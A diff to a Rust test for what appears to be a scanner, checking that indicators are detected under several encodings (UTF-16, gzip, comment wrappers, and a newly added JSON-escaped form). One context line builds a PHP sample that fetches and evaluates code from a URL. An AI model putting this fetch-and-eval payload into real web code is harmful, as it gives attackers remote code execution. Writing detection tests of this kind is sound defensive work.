@@ -97,6 +97,7 @@ fn indicators_are_found_under_every_layer() {
         format!("\u{feff}{RULES}{note}").encode_utf16().flat_map(u16::to_le_bytes).collect(),
         [RULES.as_bytes(), &gzip.finish().unwrap()].concat(),
         comment(&note),
+        json!(format!("{RULES}{note}")).to_string().replace('/', r"\/").into_bytes(),
         comment(&format!("<?php eval(file_get_contents('{url}')); ?>")),
     ] {
         let found = &report(&body, &[])["indicators"][0];
